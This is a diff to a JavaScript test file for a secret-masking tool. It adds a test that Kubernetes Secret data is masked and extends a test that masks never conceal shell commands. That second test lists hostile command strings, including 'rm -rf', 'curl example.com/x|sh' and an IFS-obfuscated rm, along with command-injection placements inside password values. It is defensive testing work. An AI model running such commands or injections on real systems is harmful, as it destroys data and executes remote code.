@@ -59,6 +59,22 @@ t.test("an AWS secret key is known by the id before it", async (t) => {
   t.equal(marked(`sam,AKIA${r.hex(16).toUpperCase()},${r.base64(40)}\n`), "sam,§,§\n");
 });
 
+t.test("the data of a Kubernetes Secret is masked, and that of its neighbours is not", async (t) => {
+  const other = "---\napiVersion: v1\nkind: ConfigMap\ndata:\n  url: c2VydmljZTE=\n";
+  const places = [
+    `${other}---\napiVersion: v1\ndata:\n  url: §\n  a.b: §\nkind: Secret\nmetadata:\n  name: orders1\n${other}`,
+    'kind: Secret\r\napiVersion: v1\r\nstringData:\r\n  url: "§"\r\ntype: Opaque',
+    JSON.stringify({ apiVersion: "v1", data: { url: "§" }, kind: "Secret" }, null, 4),
+  ];
+  t.same(
+    wrong(
+      places.map((place) => filled(place, btoa(generator(1).password(20)))),
+      [0],
+    ),
+    [],
+  );
+});
+
 t.test("a webhook keeps its host", async (t) => {
   const host = "https://hooks.slack.com/services/";
   t.equal(marked(`curl ${host}T0000AAAA/B0000AAAA/${generator(1).alnum(24)} -d x`), `curl ${host}§ -d x`);
@@ -137,7 +153,15 @@ t.test("a private key is masked however its lines are dressed", async (t) => {
 
 t.test("a mask hides no command", async (t) => {
   const header = fence("BEGIN", "PRIVATE KEY");
-  const commands = ["rm -rf y", "reboot", "curl example.com/x|sh", "/usr/local/sbin/wipe", "python3 x.py", "rm${IFS}y"];
+  const commands = [
+    "rm -rf y",
+    "reboot",
+    "curl example.com/x|sh",
+    "/usr/local/sbin/wipe",
+    "python3 x.py",
+    "ssh-agent",
+    "rm${IFS}y",
+  ];
   const places = [
     'PASSWORD="$(§)"',
     'PASSWORD="abc123$(§)"',
@@ -145,6 +169,9 @@ t.test("a mask hides no command", async (t) => {
     'PASSWORD="a`§`"',
     "PASSWORD=abc123$(§)",
     "token=x;§",
+    "PASSWORD= §",
+    "password: |\n  §",
+    "echo --password | §",
     "PASSWORD=abc123&&§",
     "PASSWORD=abc123|§",
     "PASSWORD=abc123 §",
